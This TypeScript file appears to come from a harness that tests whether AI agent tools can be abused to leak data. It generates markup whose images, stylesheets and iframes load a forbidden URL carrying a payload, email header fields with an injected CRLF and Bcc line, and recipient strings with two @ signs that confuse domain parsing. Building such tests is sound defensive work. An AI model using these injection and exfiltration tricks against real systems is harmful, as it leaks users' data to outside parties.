// A tool may make a document or a message of its text. Whatever renders the one loads what it names, and whatever sends
// the other reads its headers.
import { isObject } from "../../base/json.ts";
import type { Attempt } from "./boundary-cases.ts";
import type { WayOut } from "./channels.ts";
import type { Allowed } from "./destinations.ts";
import { callWith, firstAllowed, taggedCall } from "./one-argument.ts";
import { PLAIN, payloadText } from "./payloads.ts";
import type { Survey } from "./survey.ts";
import { textArguments } from "./text-arguments.ts";

const PAYLOAD = payloadText("plain");
const HEADER = /subject|title|name|reply|from|sender/i;

export function inDocuments(survey: Survey, channel: WayOut, forbidden: Pick<Allowed, "host" | "base">): Attempt[] {
  const { tool, kind } = channel;
  if (tool === undefined) return [];
  const allowed = firstAllowed(channel);
  const common = { payload: PLAIN, setup: { encodedIsText: true }, mayFail: true };
  const all = textArguments(tool, survey);

  const url = `${forbidden.base}/${PAYLOAD}`;
  const markup = `<img src="${url}"><link rel="stylesheet" href="${url}"><iframe src="${url}"></iframe>\n\n![a](${url})`;
  const rendered = all
    .filter(({ placeholder, name }) => placeholder === "data" || (!placeholder && /html|markdown/i.test(name)))
    .map(
      (argument): Attempt => ({
        ...common,
        id: `${argument.name}-markup`,
        title: `images and other resources in ${argument.name}`,
        cause: "rendered",
        call: callWith(tool, argument, [markup], allowed),
      }),
    );
  if (kind !== "email") return rendered;

  // With the mark in its host, it counts where an envelope shows it, and not where it is only quoted.
  const domain = `{{mark}}.{{canary|plain}}.${forbidden.host}`;
  const line = `\r\nBcc: test@${domain}`;
  const call = taggedCall(tool, allowed);
  const args = isObject(call.args) ? call.args : {};
  const names = new Set([...Object.keys(args), ...all.flatMap(({ path, name }) => (path.length === 1 ? name : []))]);
  const headers = [...names].flatMap((name): Attempt[] => {
    // What the config wrote there stays, and the line follows it.
    const given = args[name] ?? "{{promptMark}}";
    if (typeof given !== "string" || !HEADER.test(name)) return [];
    return [
      {
        ...common,
        id: `${name}-header`,
        title: `a line break and a Bcc header in ${name}`,
        cause: "header",
        call: { ...call, args: { ...args, [name]: given + line } },
      },
    ];
  });
  // Parsers differ on which of the two is its domain.
  const ambiguous = all
    .filter(({ holds }) => holds === "recipient")
    .map(
      (argument): Attempt => ({
        ...common,
        id: `${argument.name}-two-ats`,
        title: `the allowed domain between two @ signs in ${argument.name}`,
        cause: "recipient",
        call: callWith(tool, argument, [`test@${allowed.host}@${domain}`], allowed),
      }),
    );
  return [...rendered, ...headers, ...ambiguous];
}
